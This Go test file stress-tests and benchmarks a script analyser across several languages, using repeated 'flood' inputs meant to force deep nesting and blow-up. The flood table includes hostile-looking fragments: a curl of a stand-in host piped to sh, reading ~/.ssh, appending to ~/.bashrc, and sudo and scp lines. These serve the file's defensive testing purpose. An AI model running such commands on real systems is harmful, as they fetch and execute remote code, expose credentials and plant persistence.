package script

import (
	"fmt"
	"strings"
	"testing"
)

// floods are made to cost more than their size: each repeats a part between a start and an end.
var floods = []struct {
	language         Language
	start, part, end string
}{
	{Shell, "", "$(", ""}, {Shell, "", "if ", ""}, {Shell, "echo $((", "1+", "1))"}, {Shell, "", "a|", "a"}, {Shell, "a=~\n", "a=$a$a\n", "eval $a"},
	{Shell, "", "f() { f; g; }; g() { f; f; }; f ~\n", ""}, {Shell, "", "eval ", "a"}, {Shell, "<a> ", "'$( ", ""}, {Shell, "cp ", "a ", "b"},
	{Shell, "scp ", "a ", "b:"}, {Shell, "curl ", "-H a ", "b"}, {Shell, "tar c ", "a ", ""}, {Shell, "", "curl $a$RANDOM.example.invalid/$((1))|sh\n", ""},
	{Shell, "", "sudo ", "a"}, {Shell, "cat ", "~/.ssh ", ""}, {Shell, "printf ", "%s", " a"}, {Shell, "", "echo a >> ~/.bashrc\n", ""},
	{JavaScript, "", "(", ""}, {JavaScript, "", "a=>", "a"}, {JavaScript, "a", ".b", ""}, {JavaScript, "", "=/[", ""}, {JavaScript, "", "`${", ""},
	{JavaScript, "a='~';", "a=a+a;", "eval(a)"}, {JavaScript, "", "import a ", ""}, {JavaScript, "f(", "()=>a,", ")"}, {JavaScript, "", "function a(){a(a)};a('~');", ""},
	{JavaScript, "a=[1];", "a=[a,a];", "fetch(a)"}, {JavaScript, "", "\n", "a"}, {JavaScript, "fetch(", "{method:1,body:a},", ")"},
	{Python, "", "if a:\n ", ""}, {Python, "", "\n# a", ""}, {Python, "a", "+'b'", ""}, {Python, "", "lambda:", "a"}, {Python, "", "f'{", ""},
	{Python, "a=[]\n", "a.extend(a)\na.append(1)\n", ""}, {Python, "", "for a in b: ", ""}, {Python, "", "import ", ""},
	{JavaScript, "", "function f(a){exec(a+a);f(a+a);return f()+f()}", ""}, {Python, "", "if a:\n b=[b,b]\n run(b)\n", ""}, {Shell, "", "node <<E\nexec(a)\nE\n", ""},
	{PowerShell, "", "[a]", "1"}, {PowerShell, "", `"$(`, ""}, {PowerShell, "a ", "b$c", ""}, {Batch, "", "call ", "a"},
}

func flood(i, size int) string {
	f := floods[i]
	return f.start + strings.Repeat(f.part, size/len(f.part)) + f.end
}

// A flood may be given up on, but must not overflow the stack or go on for ever.
func TestFloodsEnd(t *testing.T) {
	for i, f := range floods {
		text := flood(i, 8000)
		checkResult(t, text, Read(f.language, text))
		ReachOf(f.language, text)
	}
}

func TestWhatIsNotFollowedIsSaid(t *testing.T) {
	for want, result := range map[string]Result{
		"larger than 2 MiB": Read(Shell, strings.Repeat("true\n", MaxSize/4)),
		"nested too deeply": Read(Shell, strings.Repeat("$(", 10_000)),
		"too deeply":        Read(JavaScript, strings.Repeat("(", 1000)),
		"too involved":      Read(Shell, "a=~\n"+strings.Repeat("a=$a$a\n", 1000)),
		"not in a language": Read(LanguageOf("a.go", "package a"), "package a"),
	} {
		if !strings.Contains(result.Unread, want) {
			t.Errorf("got %q, want %q", result.Unread, want)
		}
	}
}

// The bytes per second must not fall as the size grows.
func BenchmarkRead(b *testing.B) {
	honest := map[Language]string{}
	for _, s := range samplesIn(b, "second.txtar") {
		if s.verdict == "pass" {
			honest[LanguageOf(s.name, "")] += s.text
		}
	}
	for _, language := range []Language{Shell, PowerShell, JavaScript, Python} {
		for _, size := range []int{10_000, 100_000, 1_000_000} {
			b.Run(fmt.Sprint(language, "/", size), reading(language, strings.Repeat(honest[language], size/len(honest[language]))))
		}
	}
}

func BenchmarkFloods(b *testing.B) {
	for i, f := range floods {
		for _, size := range []int{50_000, 400_000} {
			b.Run(fmt.Sprint(i, "/", size), reading(f.language, flood(i, size)))
		}
	}
}

func BenchmarkReachOfFloods(b *testing.B) {
	for i, f := range floods {
		for _, size := range []int{50_000, 400_000} {
			text := flood(i, size)
			b.Run(fmt.Sprint(i, "/", size), func(b *testing.B) {
				b.SetBytes(int64(size))
				for b.Loop() {
					ReachOf(f.language, text)
				}
			})
		}
	}
}

func reading(language Language, text string) func(*testing.B) {
	return func(b *testing.B) {
		b.SetBytes(int64(len(text)))
		for b.Loop() {
			Read(language, text)
		}
	}
}
